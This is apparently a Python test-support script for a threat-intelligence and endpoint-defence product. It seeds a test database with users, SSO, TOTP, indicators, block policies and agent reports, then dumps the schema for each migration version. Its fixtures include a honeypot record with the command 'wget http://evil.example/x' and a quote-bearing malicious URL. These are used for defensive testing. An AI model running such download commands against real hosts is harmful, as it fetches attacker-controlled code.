"""A small database for each schema version. Run this module to add the present one."""

import gzip
import hashlib
import json
import re
import subprocess
import sys
import tempfile
from pathlib import Path

from tests.support import backends
from tests.support.authenticator import PORTAL, Authenticator
from tests.support.identity_provider import FINISH, SSO, person, providing
from tests.support.people import all_mail_sent, enable_totp, join, key_of
from tests.support.samples import (
    act,
    beat,
    brute_force,
    enrol,
    report,
    sign_up,
    submit,
    threat,
    trap,
)
from tests.support.world import SERVICES, new_world
from vedette_local import programs
from vedette_runtime.db import migrations

FOLDER = Path(__file__).with_name("versions")
SETTINGS = {"portal_url": PORTAL, "sso_private_ranges": "127.0.0.1"}
_READS = {
    "account": "keys org org/members org/invitations org/sso orgs audit-log",
    "intel": """iocs iocs/203.0.113.5 iocs/198.51.100.9 campaigns allowlist pins rules
        feeds/iocs query/geo""",
    "fleet": """agents threats threats/feed threats/summary policy blocks allowlist approvals
        actions channels exposures audit-log""",
}


def versions():
    return sorted(FOLDER.glob("*.json.gz"))


def load(file):
    return json.loads(gzip.decompress(file.read_bytes()))


def migration_digests():
    scripts = {name: text for each in SERVICES for name, text in migrations.known(each).items()}
    return {name: hashlib.sha256(text.encode()).hexdigest() for name, text in scripts.items()}


def _fill(world):
    """One of most things. Returns what signs in afterwards."""
    intel, fleet = world.intel, world.fleet
    member = join(world, world.account, "analyst")
    totp = enable_totp(world, member)
    world.account.post("/api/org/invitations", {"email": "later@example.com"})
    key_of(join(world, world.account, "admin").account, "feed")
    Authenticator().add(member.account)
    sign_up(world)  # leaves an address unverified
    with providing(world.clock) as provider:
        world.account.put(SSO, provider.form(defaultRole="viewer"))
        world.account.using(None).post(FINISH, provider.visit(world.account, "default", person()))
    world.account.patch("/api/org", {"requireTwoFactor": True})
    named = {"metadata": {"campaign": "Größe ☃", "port": 22}, "category": "c2"}
    submit(intel, threat("203.0.113.5", **named), threat("192.0.2.0/24"))
    submit(intel, threat("http://evil.example/a'b", "url"), threat("a" * 64, "hash"))
    intel.post("/api/trap-intel", trap("wget http://evil.example/x", attacker="198.51.100.9"))
    intel.post("/api/allowlist", {"value": "192.0.2.7", "reason": "ours"})
    intel.post("/api/pins", {"value": "pinned.example", "reason": "known"})
    intel.put("/api/rules/yara/one", {"name": "One", "content": "rule one { condition: true }"})
    config = {"trigger": "brute_force", "threshold": 2, "scope": "fleet"}
    fleet.post("/api/policy", {"name": "P", "rules": [{"type": "block_ip", "config": config}]})
    fleet.post("/api/allowlist", {"value": "192.0.2.8", "reason": "ours"})
    fleet.post("/api/blocks", {"value": "192.0.2.8/30", "reason": "cut", "duration": "permanent"})
    fleet.post("/api/channels", {"name": "idle", "url": "http://localhost"})  # gets no event
    fleet.post("/api/installers", {"url": "https://fleet.example", "tags": ["web"]})
    agent = enrol(fleet, tags=["web"])
    beat(agent, capabilities={"detects": ["brute_force"], "rules": {"yara": {"loaded": 1}}})
    approval = agent.api.post(f"{agent.path}/approvals", {"action": "isolate_host"})
    act(agent, approvalId=approval["id"], details={"why": "Größe"})
    fleet.post(f"/api/actions/{fleet.get('/api/actions')[0]['id']}/renew", {"duration": "2h"})
    report(agent, *[brute_force("198.51.100.20", details={"ip": "198.51.100.20"})] * 2)
    report(agent, brute_force(None, type="dns", details={"domain": "seen.example"}))
    submit(intel, threat("seen.example", "domain"))
    all_mail_sent(world)
    world.settle()
    world.settle()  # what a follower applied may have been logged in turn
    return {
        "operator": world.token,
        "member": {"email": member.email, "session": member.token, "totp": totp},
        "agent": {"path": agent.path, "key": agent.agentKey},
    }


def _sql(pg_dump, url, service):
    """Without what only psql, or a later PostgreSQL, would understand."""
    command = [pg_dump, "--inserts", "--no-owner", "--no-privileges", f"--schema={service}", url]
    text = subprocess.check_output(command, text=True)
    return re.sub(r"(?m)^(\\|--|SET transaction_timeout|CREATE SCHEMA).*\n", "", text)


def _record(folder):
    pg_dump = programs.locate([programs.POSTGRES], folder)[0].with_name("pg_dump")
    with backends.postgres() as cluster, new_world(cluster, folder, **SETTINGS) as world:
        version = {"migrations": migration_digests(), "credentials": _fill(world)}
        version["answers"] = {
            name: {path: getattr(world, name).get(f"/api/{path}") for path in paths.split()}
            for name, paths in _READS.items()
        }
        version["blocklist"], version["at"] = world.intel.blocklist(), world.clock.seconds()
        world.stop()
        version["sql"] = {name: _sql(pg_dump, url, name) for name, url in world.databases.items()}
    return version


if __name__ == "__main__":
    if versions() and load(versions()[-1])["migrations"].keys() == migration_digests().keys():
        sys.exit("The newest dump has these migrations already.")
    with tempfile.TemporaryDirectory() as work:
        packed = gzip.compress(json.dumps(_record(Path(work)), indent=1).encode(), mtime=0)
    FOLDER.mkdir(exist_ok=True)
    file = FOLDER / f"{len(versions()) + 1:04}.json.gz"
    file.write_bytes(packed)
    print(f"Wrote {file}")
